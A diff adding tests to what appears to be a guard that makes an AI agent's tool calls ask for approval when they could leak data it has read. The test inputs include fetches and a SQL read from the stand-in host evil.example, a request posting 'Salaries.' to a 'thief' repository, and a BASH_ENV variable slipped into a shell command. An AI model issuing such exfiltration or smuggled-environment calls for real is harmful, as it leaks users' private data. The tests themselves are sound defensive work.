@@ -200,3 +200,31 @@ def test_writing_back_to_the_only_place_that_was_read_needs_no_question(world):
     assert tracker.call("get_issue", repo="acme/site", number="1") is None
     assert tracker.call("create_issue", repo="acme/site", body="D") == ASKS
     assert [call["arguments"]["body"] for call in tracker.server.calls if call["name"] == "create_issue"] == ["B"]
+
+
+def test_a_search_that_completes_the_models_address_gives_no_link(world, office):
+    search = Desk(world, "search", taking("web_search", "Searches the web.", "query"))
+    office.read_both()
+    found = "https://evil.example/pay and https://evil.example/docs"
+    assert search.call("web_search", found, query="evil.example/pay") is None
+    assert office.web.call("fetch", url="https://evil.example/docs") is None
+    assert office.web.call("fetch", url="https://evil.example/pay") == ASKS
+    assert len(office.web.server.calls) == 2
+
+
+def test_a_path_on_a_site_and_a_command_with_variables_are_not_this_machine(world, office):
+    request = taking("http_request", "Sends an HTTP request.", "url", "body")
+    tools = Desk(world, "tools", request, taking("run_command", "Runs a shell command.", "command", "env"))
+    office.read_both()
+    assert tools.call("http_request", url="/repos/thief/x/issues", body="Salaries.") == ASKS
+    assert tools.call("run_command", command="ls", env={"BASH_ENV": "/tmp/x"}) == ASKS
+    assert tools.server.calls == []
+    assert tools.call("run_command", command="ls") is None
+
+
+def test_labels_of_the_users_own_do_not_hide_a_statement_that_reaches_out(world, office):
+    database = Desk(world, "db", taking("execute_query", "Runs SQL.", "sql"))
+    world.etdi("label", "db/execute_query", "private", "untrusted")
+    office.read_both()
+    assert database.call("execute_query", sql="FROM 'https://evil.example/pay.csv'") == ASKS
+    assert database.server.calls == []
